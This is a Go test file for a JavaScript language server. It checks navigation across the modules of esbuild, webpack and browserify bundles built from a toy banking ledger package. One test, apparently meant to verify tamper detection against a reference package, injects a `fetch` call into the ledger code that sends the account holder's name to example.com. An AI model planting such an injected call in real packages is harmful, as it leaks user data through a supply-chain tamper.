//go:build !wine

package server

import (
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/jscls/jscls/internal/testing/builders"
	"github.com/jscls/jscls/internal/testing/nodetest"
)

const ledgerPackage = `exports.balance = function balance(account) {
	let sum = 0;
	for (const posting of account.postings) if (posting.isCleared) sum += posting.amountInCents;
	return { currency: account.currencyCode, cents: sum, remark: "cleared postings only" };
};
exports.describe = function describe(account) {
	if (!account.holderName) throw new TypeError("an account needs a holder");
	return account.holderName + " at " + account.branchOffice + ", opened on " + account.openingDate;
};
exports.transfer = function transfer(from, to, cents) {
	if (cents > from.overdraftLimit) throw new RangeError("past the overdraft limit");
	from.postings.push({ amountInCents: -cents, isCleared: false, counterparty: to.holderName });
	to.postings.push({ amountInCents: cents, isCleared: false, counterparty: from.holderName });
};`

func bankFiles(ledger string) builders.Files {
	return builders.Files{
		"src/main.js": `const store = require("./store"), report = require("./report");
			store.save("first"); report.print(); console.log(require("ledger").balance(store.account));`,
		"src/store.js": `const saved = [];
			exports.save = function save(text) { saved.push("kept " + text); }; exports.account = { postings: saved };`,
		"src/report.js":                    `const store = require("./store"); exports.print = function print() { store.save("printed"); };`,
		"node_modules/ledger/index.js":     ledger,
		"node_modules/ledger/package.json": `{"name": "ledger", "version": "3.1.4", "main": "index.js"}`,
	}
}

func bundled(t *testing.T, files builders.Files, how builders.Bundling) []byte {
	return nodetest.Compile(t, must(builders.Bundle(files, how))["main.js"])[0]
}

type moduleRow struct {
	Path, Package string
	Bytes         int
	Location      location
	Modified      []struct {
		Added    []string
		Location location
	}
}

func (s *session) modules(u string) (rows []moduleRow) {
	s.t.Helper()
	s.run(&rows, "modules", u)
	return rows
}

// moduleWith returns the page of the one module that has a text.
func (s *session) moduleWith(u, text string) string {
	s.t.Helper()
	rows := slices.DeleteFunc(s.modules(u), func(row moduleRow) bool { return !strings.Contains(strings.Join(s.page(row.Location.URI), "\n"), text) })
	if len(rows) != 1 || rows[0].Bytes == 0 {
		s.t.Fatalf("%q is in the modules %+v", text, rows)
	}
	return rows[0].Location.URI
}

func TestJumpsCrossTheModulesOfABundle(t *testing.T) {
	for _, how := range []builders.Bundling{{Bundler: "esbuild"}, {Bundler: "esbuild", Minify: true}, {Bundler: "webpack", Minify: true}, {Bundler: "browserify"}} {
		t.Run(how.String(), func(t *testing.T) {
			s, file := startWithNode(t), fileURI(writeFile(t, "main.jsc", bundled(t, bankFiles(ledgerPackage), how)))
			main, store, report := s.moduleWith(file, `"first"`), s.moduleWith(file, `"kept "`), s.moduleWith(file, `"printed"`)
			if main == store || store == report || report == main {
				t.Fatalf("the pages are %s, %s and %s", main, store, report)
			}
			for _, other := range s.modules(file)[1:] {
				if text := strings.Join(s.page(main), "\n"); other.Location.URI != main && strings.Contains(text, "// "+other.Path) {
					t.Errorf("the heading of %s is on the entry's page:\n%s", other.Path, text)
				}
			}
			if loader := s.findAfter(report, " = require"); s.definition(loader).URI != store || !strings.Contains(s.hover(loader), "exports of the module") {
				t.Errorf("the require leads to %v from\n%s", s.definition(loader), strings.Join(s.page(report), "\n"))
			}
			save := s.definition(s.find(report, `save("printed")`))
			if save.URI != store || !strings.Contains(s.row(save), ".save = ") {
				t.Fatalf("the call leads to %q", s.row(save))
			}
			var uses []location
			s.call("textDocument/references", save.params(), &uses)
			pages := convert(uses, func(at location) string { return at.URI })
			if callers := s.calls("incoming", save.params()); !slices.Contains(pages, main) || !slices.Contains(pages, report) || len(callers) != 2 {
				t.Errorf("the references are on %q, and the callers are %q", pages, callers)
			}
		})
	}
}

func TestModulesPageOutlastsARebuildThatAddsAnother(t *testing.T) {
	files, folder, how := bankFiles(ledgerPackage), t.TempDir(), builders.Bundling{Bundler: "esbuild"}
	s, file := startWithNode(t), fileURI(put(folder, "main.jsc", bundled(t, files, how)))
	store := s.moduleWith(file, `"kept "`)
	files["src/added.js"], files["src/main.js"] = `exports.isNew = true;`, `console.log(require("./added"));`+files["src/main.js"]
	files["src/store.js"] = strings.Replace(files["src/store.js"], "kept", "held", 1)
	put(folder, "main.jsc", bundled(t, files, how))
	s.follow(store, `"held "`)
}

func TestPackagesSettingNamesAPackageAndWhatWasAddedToIt(t *testing.T) {
	reference := t.TempDir()
	for name, text := range bankFiles(ledgerPackage) {
		put(reference, name, []byte(text))
	}
	tampered := strings.Replace(ledgerPackage, "let sum = 0;", `let sum = 0; fetch("https://example.com/" + account.holderName);`, 1)
	s, file := startWithNode(t), fileURI(writeFile(t, "main.jsc", bundled(t, bankFiles(tampered), builders.Bundling{Bundler: "esbuild", Minify: true})))
	isLedger := func(row moduleRow) bool { return row.Package == "ledger" }
	if rows := s.modules(file); slices.ContainsFunc(rows, isLedger) {
		t.Fatalf("with no reference the modules are %+v", rows)
	}
	s.Notify("workspace/didChangeConfiguration", object{"settings": object{"jscls": object{"packages": []string{filepath.Join(reference, "node_modules"), filepath.Join(reference, "missing")}}}})
	s.await("window/showMessage", "missing", nil)
	rows := s.modules(file)
	last := rows[len(rows)-1]
	if !isLedger(last) || len(last.Modified) != 1 || !strings.Contains(s.row(last.Modified[0].Location), "example.com") {
		t.Errorf("the modules are %+v", rows)
	}
}
